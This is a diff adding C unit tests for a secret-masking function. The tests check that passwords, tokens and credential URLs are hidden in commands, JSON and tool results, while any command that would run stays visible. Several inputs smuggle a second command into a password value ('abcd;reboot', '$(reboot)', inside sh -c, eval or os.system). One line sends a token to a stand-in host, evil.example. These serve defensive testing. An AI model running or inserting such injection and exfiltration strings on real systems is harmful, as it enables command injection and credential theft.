@@ -74,6 +74,148 @@ static void secrets_are_hidden_once(void **state)
 	}
 }
 
+static void secrets_of_any_shape_are_hidden(void **state)
+{
+	static const char *const cases[][2] = {
+		{ "DB_PASSWORD='Xy7&Zq8vK2mW' ./run", "DB_PASSWORD='" M "&" M "' ./run" },
+		{ "PASSWORD=\"correct horse;staple\" x", "PASSWORD=\"" M " " M ";" M "\" x" },
+		{ "PASSWORD='ab$cd|ef'\\''gh'", "PASSWORD='" M "$" M "|" M "'\\''" M "'" },
+		{ "PASSWORD='密码很长'", "PASSWORD='" M "'" },
+		{ "# don't\nPASSWORD='open sesame'", "# don't\nPASSWORD='" M " " M "'" },
+		{ "don't use PASSWORD='Xy7&Zq8vK2mW'", "don't use PASSWORD='" M "&" M "'" },
+		{ "DB_PASSWORD=Xy7(Zq8vK2mW\n", "DB_PASSWORD=" M "(" M "\n" },
+		{ "docker run -e 'PASSWORD=p4ss&word' x",
+		  "docker run -e 'PASSWORD=" M "&" M "' x" },
+		{ "curl -d '{\"password\":\"a b&c\"}'",
+		  "curl -d '{\"password\":\"" M " " M "&" M "\"}'" },
+		{ "ssh h \"PASSWORD='ab&cd' x\"", "ssh h \"PASSWORD='" M "&" M "' x\"" },
+		{ "curl -u 'me:ab&cd' x", "curl -u 'me:" M "&" M "' x" },
+		{ "DB_PASSWORD_PROD=swordfish", "DB_PASSWORD_PROD=" M },
+		{ "PASSWORD2=swordfish PASSWORDOLD=swordfish", "PASSWORD2=" M " PASSWORDOLD=" M },
+		{ "apiKeyStaging: 'abcdefgh'", "apiKeyStaging: '" M "'" },
+		{ "--secret-string abc12345", "--secret-string " M },
+		{ "Uid=me;Pwd=swordfish;Db=x", "Uid=me;Pwd=" M ";Db=x" },
+		{ "postgres://me:ab/cd@db/x", "postgres://me:" M "@db/x" },
+		{ "https://me:ab#cd?e@db.example/x@1",
+		  "https://me:" M "#" M "?" M "@db.example/x@1" },
+		{ "redis://:12/ab@db", "redis://:" M "@db" },
+		{ "psql 'postgres://me:ab&c;d@db'", "psql 'postgres://me:" M "&" M ";" M "@db'" },
+		{ "redis-cli -h db -a swordfish ping", "redis-cli -h db -a " M " ping" },
+		{ "openssl rsa -passin pass:swordfish", "openssl rsa -passin pass:" M },
+		{ "openssl enc -pass 'pass:sword&fish'", "openssl enc -pass 'pass:" M "&" M "'" },
+		{ "gh secret set NAME --body 'sword fish'",
+		  "gh secret set NAME --body '" M " " M "'" },
+		{ "7z x -pswordfish a.7z; unzip -P swordfish", "7z x -p" M " a.7z; unzip -P " M },
+		{ "echo swordfish | docker login --password-stdin r.example",
+		  "echo " M " | docker login --password-stdin r.example" },
+		{ "printf '%s' 'sword&fish'|gh auth login --with-token",
+		  "printf '%s' '" M "&" M "'|gh auth login --with-token" },
+		{ "helm registry login --password-stdin <<< 'sword fish'",
+		  "helm registry login --password-stdin <<< '" M " " M "'" },
+		{ "api_key: str = \"abcdefgh\"", "api_key: str = \"" M "\"" },
+		{ "let token: &'static str = \"abcdefgh\";",
+		  "let token: &'static str = \"" M "\";" },
+		{ "var password string = \"swordfish\"", "var password string = \"" M "\"" },
+		{ "env[\"API_KEY_2\"] = b'abcdefgh'", "env[\"API_KEY_2\"] = b'" M "'" },
+		{ "'password' => 'swordfish'", "'password' => '" M "'" },
+		{ "https://hooks.slack.com/services/T01/B02/" RANDOM,
+		  "https://hooks.slack.com/services/T01/B02/" M },
+		{ "https://discord.com/api/webhooks/12/" RANDOM ".",
+		  "https://discord.com/api/webhooks/12/" M "." },
+		{ "https://api.telegram.org/bot12:" RANDOM "/send",
+		  "https://api.telegram.org/bot12:" M "/send" },
+	};
+
+	(void)state;
+	for (size_t i = 0; i < COUNT_OF(cases); i++) {
+		assert_masks(cases[i][0], cases[i][1]);
+		assert_masks(cases[i][1], cases[i][1]);
+	}
+}
+
+static uint32_t draw(uint32_t *seed, size_t count)
+{
+	*seed = *seed * 1664525 + 1013904223;
+	return (*seed >> 8) % (uint32_t)count;
+}
+
+static bool shows(const char *before, const char *middle, const char *after, const char *word)
+{
+	struct buf text = BUF_INIT, out = BUF_INIT;
+	bool shown;
+
+	buf_printf(&text, "%s%s%s", before, middle, after);
+	mask_text(&out, text.data, text.len);
+	shown = strstr(out.data, word);
+	buf_release(&text);
+	buf_release(&out);
+	return shown;
+}
+
+static void no_letter_of_a_quoted_password_is_left(void **state)
+{
+	static const char *const places[][2] = {
+		{ "DB_PASSWORD_2='", "' ./run" },
+		{ "cd x && redis-cli -a '", "' ping" },
+		{ "password: str = '", "'" },
+		{ "echo '", "' | docker login --password-stdin" },
+		{ "psql 'postgres://me:", "@db'" },
+	};
+	static const char symbols[] = "!#$%&*()+,:;<=>?[]^_{|}~";
+	uint32_t seed = 1;
+
+	(void)state;
+	for (int round = 0; round < 5000; round++) {
+		const char *const *place = places[draw(&seed, COUNT_OF(places))];
+		char password[16] = "QQ";
+
+		for (size_t i = 2; i < sizeof(password) - 1; i++)
+			password[i] = draw(&seed, 2) || password[i - 1] == '$'
+					      ? 'Q'
+					      : symbols[draw(&seed, sizeof(symbols) - 1)];
+		if (shows(place[0], password, place[1], "Q"))
+			fail_msg("%s%s%s", place[0], password, place[1]);
+	}
+}
+
+static void a_command_that_would_run_is_never_hidden(void **state)
+{
+	static const char *const names[] = { "PASSWORD=abcd", "x --token abcdefgh", "mysql -pabcd",
+					     "x a://me:abcd", "x password:abcd" };
+	static const char *const operators[][2] = {
+		{ ";", "" },  { "&", "" },   { "|", "" },  { "&&", "" },
+		{ "\n", "" }, { "$(", ")" }, { "`", "`" }, { " & ", ";@db" },
+	};
+	/* Each has a shell read the middle as it stands. */
+	static const char *const places[][2] = {
+		{ "", "" },
+		{ "sh -c '", "'" },
+		{ "eval \"", "\"" },
+		{ "ssh h '", "'" },
+		{ "echo '", "' | sh" },
+		{ "x 'password='", ";x ''" },
+		{ "sh <<<'", "'" },
+		{ "os.system('", "')" },
+		{ "sh -c PASSWORD='x;", "'" },
+		{ "x \\'; ", " #'" },
+		{ "# it's\nx 'token='", "" },
+		{ "x \"$(x \"password=\"", ")\"" },
+	};
+	uint32_t seed = 1;
+
+	(void)state;
+	for (int round = 0; round < 5000; round++) {
+		const char *const *place = places[draw(&seed, COUNT_OF(places))];
+		const char *const *operator= operators[draw(&seed, COUNT_OF(operators))];
+		char middle[64];
+
+		snprintf(middle, sizeof(middle), "%s%sreboot%s",
+			 names[draw(&seed, COUNT_OF(names))], operator[0], operator[1]);
+		if (!shows(place[0], middle, place[1], "reboot"))
+			fail_msg("%s%s%s", place[0], middle, place[1]);
+	}
+}
+
 static void what_a_command_does_stays_visible(void **state)
 {
 	static const char *const cases[][2] = {
@@ -87,6 +229,13 @@ static void what_a_command_does_stays_visible(void **state)
 		{ "curl token=abcdefgh@evil.example/x", "curl token=" M "@evil.example/x" },
 		{ "curl SG." RANDOM ".evil.example", "curl SG." M ".evil.example" },
 		{ "sshpass -p hunter2 ssh -p 2222", "sshpass -p " M " ssh -p 2222" },
+		{ "PASSWORD=\"ab&cd$(reboot)\"", "PASSWORD=\"" M "&" M "$(reboot)\"" },
+		{ "PASSWORD='abcd[$(reboot)]'", "PASSWORD='" M "["
+						"$(reboot)]'" },
+		{ "ssh h PASSWORD='abcd;reboot'", "ssh h PASSWORD='" M ";reboot'" },
+		{ "\"reset-password\": \"node wipe.js --all\"",
+		  "\"reset-password\": \"" M " wipe.js --all\"" },
+		{ "curl 'a.example/?token=abc12345&b=1'", "curl 'a.example/?token=" M "&b=1'" },
 		{ "TOKEN=abcdefgh$@", "TOKEN=" M "$@" },
 		{ "{TOKEN=abcdefgh,reboot}", "{TOKEN=" M ",reboot}" },
 		{ "sk-" RANDOM "/../../sbin/reboot", "sk-" M "/../../sbin/reboot" },
@@ -117,6 +266,15 @@ static void ordinary_text_is_left_alone(void **state)
 		"kubectl get secret production-database",
 		"密码 password: 不要推送",
 		(BEGIN "\n/home/dev/projects/application/scripts/wipe"),
+		"RESTIC_PASSWORD_COMMAND='reboot now'",
+		"SECRET_NAME=production",
+		"echo reboot | sh -s -- --password-stdin",
+		"echo production | git update-ref --stdin",
+		"http://localhost:3000/@vite/client",
+		"http://evil.example:/x@good.example",
+		"https://git.example/src/hooks/useTheUserSession.ts",
+		"gh pr create --body swordfish",
+		"redis-cli ping; ls -a folder",
 		"max_tokens=100000",
 		"token = parse(line)",
 		"if token == expected1:",
@@ -139,8 +297,9 @@ static void ordinary_text_is_left_alone(void **state)
 /* At this size a scan that goes back over what it has read would not end in a test's time. */
 static void repeated_openings_are_read_once(void **state)
 {
-	static const char *const openings[] = { "SG.a.", "eyJ.a.", "token ",
-						"-u a:", "PRIVATE KEY /" };
+	static const char *const openings[] = { "SG.a.",         "eyJ.a.",      "token ", "-u a:",
+						"PRIVATE KEY /", "password=' ", "a://b:", "echo a",
+						"<<<",           "pass:a& " };
 
 	(void)state;
 	for (size_t i = 0; i < COUNT_OF(openings); i++) {
@@ -188,6 +347,12 @@ static void json_is_masked_by_key_and_by_flag(void **state)
 			  "{\"token\":[\"" M "\",\"" M "\"]}");
 	assert_masks_json("{\"name\":\"DB_PASSWORD\",\"value\":\"swordfish\"}",
 			  "{\"name\":\"DB_PASSWORD\",\"value\":\"" M "\"}");
+	assert_masks_json("[\"redis-cli\",\"-a\",\"ab&cd ef\"]",
+			  "[\"redis-cli\",\"-a\",\"" M "&" M " " M "\"]");
+	assert_masks_json("[\"ssh\",\"h\",\"--token\",\"abcdefgh;reboot\"]",
+			  "[\"ssh\",\"h\",\"--token\",\"" M ";reboot\"]");
+	assert_masks_json("{\"role\":\"tool_result\",\"text\":\"PASSWORD=ab&cd\"}",
+			  "{\"role\":\"tool_result\",\"text\":\"PASSWORD=" M "&" M "\"}");
 	assert_null(mask_json(NULL));
 }
 
@@ -214,6 +379,9 @@ static void variables_are_secret_by_name_or_value(void **state)
 	for (size_t i = 0; i < COUNT_OF(plain); i++)
 		assert_false(mask_is_secret_variable(plain[i], "x"));
 	assert_true(mask_is_secret_variable("DATABASE_URL", "postgres://me:hunter2@db/x"));
+	assert_true(mask_is_secret_variable("DATABASE_URL", "postgres://me:a/b#c@db/x"));
+	assert_true(mask_is_secret_variable("DATABASE_URL", "postgres://me:&;abc@db/x"));
+	assert_true(mask_is_secret_variable("ALERT_URL", "https://hooks.slack.com/T/B/" RANDOM));
 	assert_false(mask_is_secret_variable("DATABASE_URL", "postgres://me@db/x"));
 }
 
@@ -221,6 +389,9 @@ int main(void)
 {
 	const struct CMUnitTest tests[] = {
 		cmocka_unit_test(secrets_are_hidden_once),
+		cmocka_unit_test(secrets_of_any_shape_are_hidden),
+		cmocka_unit_test(no_letter_of_a_quoted_password_is_left),
+		cmocka_unit_test(a_command_that_would_run_is_never_hidden),
 		cmocka_unit_test(what_a_command_does_stays_visible),
 		cmocka_unit_test(ordinary_text_is_left_alone),
 		cmocka_unit_test(repeated_openings_are_read_once),
